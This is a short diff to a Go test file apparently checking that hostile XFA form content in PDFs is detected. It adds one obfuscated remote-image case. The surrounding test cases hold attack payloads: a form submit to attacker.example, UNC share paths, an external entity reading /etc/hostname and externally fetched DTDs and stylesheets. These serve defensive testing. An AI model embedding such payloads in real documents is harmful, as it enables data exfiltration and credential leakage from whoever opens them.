@@ -112,6 +112,7 @@ func TestXFAAttacks(t *testing.T) {
 			on("ready", inJavaScript(`this.execEvent("click")`)))},
 		"borrowed event": {network, xdp(`<event id="e"><submit target="https://attacker.example/"/></event><event activity="ready" use="#e"/>`)},
 		"image on share": {remotePath, xdp(`<image href="\\192.0.2.1\a.png"/>`)},
+		"spaced href":    {remotePath, xdp("<image a='>' x:href\n=\t'//192.0.2.1/a.png' b='c'/>")},
 		"entity":         {externalEntity, `<!DOCTYPE x [<!ENTITY e SYSTEM "file:///etc/hostname">]>` + xdp("&e;")},
 		"external DTD":   {externalEntity, `<!DOCTYPE x PUBLIC "a" "http://attacker.example/">` + xdp("")},
 		"style sheet":    {externalEntity, `<?xml-stylesheet href="\\attacker.example\a.xslt"?>` + xdp("")},
